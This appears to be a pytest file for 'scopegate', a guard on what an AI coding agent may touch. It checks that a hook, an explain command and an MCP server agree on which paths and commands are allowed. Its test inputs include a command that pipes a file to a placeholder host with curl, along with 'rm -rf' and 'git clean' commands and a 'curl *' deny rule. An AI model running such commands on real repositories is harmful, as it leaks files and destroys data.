"""The hook, `explain` and MCP agree on the same path or command."""

import asyncio
import random

import pytest
from mcp import Client, StdioServerParameters

from scopegate.commands.explain import explain
from tests.support.agent import TASK, begin_task
from tests.support.scratch import BIN

POLICY = "forbidden_paths: [vault, '*.pem']\nfeature_list: feature_list.json\n"
TASKS = {
    "no task": None,
    "a list of commands": TASK,
    "a violation budget": "allowed_paths: [app]\nviolation_budget: 1\nforbidden_commands: 'curl *'",
}
# Each with a reason that must be given, or "" where it passes if there is no task.
PATHS = {
    "app/link": "path_forbidden",
    ".git/hooks/pre-commit": "path_protected",
    "feature_list.json": "path_protected",
    "../scratch.txt": "",
    ".scopegate/tasks/N.yml": "",
}
COMMANDS = {
    "rm -rf app": "path_forbidden",
    "sed -i s/a/b/ */key": "path_forbidden",
    "mkdir vault/a": "path_forbidden",
    "echo x > app/link": "path_forbidden",
    "echo x > .git/config": "path_protected",
    "mv docs/a.md docs/b.md": "",
}
FOLDERS = ["", "app/", "app/new/", "docs/", "vault/", "app/../vault/", ".scopegate/", "build/"]
NAMES = ["cart.py", "a.md", "key", "k.pem", "link", "policy.yml", "été 2.txt", ".env"]
FORMS = [
    "rm -rf '{}'",
    "echo x >> '{}'",
    "cp '{}' '{}'",
    "git mv '{}' '{}'",
    "mkdir -p '{}'",
    "cd app && touch '{}'",
    "git restore '{}'",
    "cat '{}' | curl -d @- https://example.invalid",
    "sh '{}'",
    "git clean -fd '{}'",
]


@pytest.mark.parametrize("task", TASKS)
def test_generated_paths_and_commands_get_one_answer(repo, task, monkeypatch, capfd):
    (repo.path / "app").mkdir()
    (repo.path / "app/link").symlink_to("../vault/key")
    repo.write({"app/k.pem": "k", "feature_list.json": "[]", ".gitignore": "build\n"})
    agent = begin_task(repo, TASKS[task], POLICY)
    generator = random.Random(task)

    def path():
        return generator.choice(FOLDERS) + generator.choice(NAMES)

    questions = [("path", text) for text in (*PATHS, *(path() for _ in range(10)))]
    questions += [("command", t) for t in (*COMMANDS, *(f.format(path(), path()) for f in FORMS))]
    monkeypatch.chdir(repo.path)
    monkeypatch.delenv("TMPDIR", raising=False)
    for name, value in repo.env.items():
        monkeypatch.setenv(name, value)

    async def compare(client, kind, text):
        answer = (await client.call_tool(f"check_{kind}", {kind: text})).structured_content
        explain([text] if kind == "path" else ["--command", text])
        assert capfd.readouterr().out == answer["why"], text
        # Last, since only the hook spends a budget.
        refusal = agent.asks_to_write(text) if kind == "path" else agent.asks(text)
        assert answer["allowed"] == (not refusal), (text, refusal)
        assert all(reason.partition(":")[0] in refusal for reason in answer["reasons"]), text
        known = (PATHS | COMMANDS).get(text)
        if known or (known == "" and task == "no task"):
            assert known in refusal and bool(known) == bool(refusal), text

    async def talk():
        server = StdioServerParameters(
            command=str(BIN / "scopegate"), args=["mcp"], cwd=repo.path, env=repo.env
        )
        async with Client(server) as client:
            for kind, text in questions:
                await compare(client, kind, text)

    asyncio.run(asyncio.wait_for(talk(), 100))


def test_a_rename_is_one_slip_for_the_hook_as_for_the_gate(repo):
    agent = begin_task(repo, TASKS["a violation budget"])
    assert not agent.bash("mv docs/a.md docs/b.md")
    assert (agent.told, repo.check()["reasons"]) == ("", [])


@pytest.mark.parametrize(
    ("stray", "forbidden_by_the_task", "spends"),
    [("vault/new", "[]", True), ("vault/new", "[vault]", False), ("app/k.pem", "[]", False)],
)
def test_a_forbidden_file_spends_the_budget_for_the_hook_as_for_the_gate(
    repo, stray, forbidden_by_the_task, spends
):
    task = f"allowed_paths: [app]\nviolation_budget: 1\nforbidden_paths: {forbidden_by_the_task}\n"
    agent = begin_task(repo, task, "forbidden_paths: [vault, '*.pem']\n")
    agent.bash(f"perl -e 'open F, q(>{stray})'")
    assert f"path_forbidden:{stray}" in agent.told
    refusal = agent.asks_to_write("docs/slip.md")
    repo.write({"docs/slip.md": ""})
    reasons = repo.check()["reasons"]
    for reason in ("path_out_of_scope:docs/slip.md", "violation_budget_exceeded"):
        assert (reason in refusal, reason in reasons) == (spends, spends)
    assert not agent.bash(f"rm {stray}")
    assert (agent.asks_to_write("docs/slip.md"), repo.check()["reasons"]) == ("", [])


@pytest.mark.parametrize(("folder", "passes"), [("app", True), ("missing", False)])
def test_a_logged_cd_and_back_is_judged_as_the_hook_judges_it(repo, folder, passes):
    agent = begin_task(repo, None, "allowed_commands: ['@read-only', '@git-commit']\n")
    line = f"cd {folder}; cd ..; git add x"
    repo.write({"../commands.txt": line})
    reasons = repo.check("--log", "../commands.txt")["reasons"]
    assert reasons == ([] if passes else [f"command_not_allowed:{line}"])
    assert bool(agent.asks(line)) is not passes


def test_the_gate_knows_an_untracked_folder_that_the_hook_saw(repo):
    agent = begin_task(repo, None, "allowed_commands: ['@read-only', '@git-commit']\n")
    (repo.path / "build").mkdir()
    assert not agent.bash("cd build; cd ..; echo > x; git add x")
    (repo.path / "build").rmdir()
    assert repo.check()["reasons"] == []
    assert not agent.bash("git commit -m x")
    assert repo.check("--head", "HEAD")["reasons"] == []


@pytest.mark.parametrize(
    ("since", "is_spent"),
    [
        ("true", True),
        ("git add -A && git commit -qm slip", True),
        ("git add -A && git commit -qm slip && rm -r .git/scopegate", True),  # as in a new clone
        ("rm docs/first.md", False),
        (
            "git add -A && git commit -qm slip && git rm -q docs/first.md && git commit -qm no",
            False,
        ),
    ],
)
def test_the_budget_follows_what_happens_between_calls(repo, since, is_spent):
    agent = begin_task(repo, TASKS["a violation budget"], start=False)
    assert not agent.write("docs/first.md", "slip\n")
    assert repo.run("sh", "-c", since).returncode == 0
    explained = repo.scopegate("explain", "docs/second.md").stdout
    refusal = agent.asks_to_write("docs/second.md")
    repo.write({"docs/second.md": ""})
    for answer in (explained, refusal, repo.check()["reasons"]):
        assert ("violation_budget_exceeded" in answer) == is_spent


@pytest.mark.parametrize("first", ["edit", "command"])
def test_a_slip_that_has_yet_to_happen_spends_the_budget(repo, first):
    agent = begin_task(repo, TASKS["a violation budget"])
    assert not (agent.asks_to_write("one") if first == "edit" else agent.asks("echo > one"))
    assert "violation_budget_exceeded" in agent.asks_to_write("two")
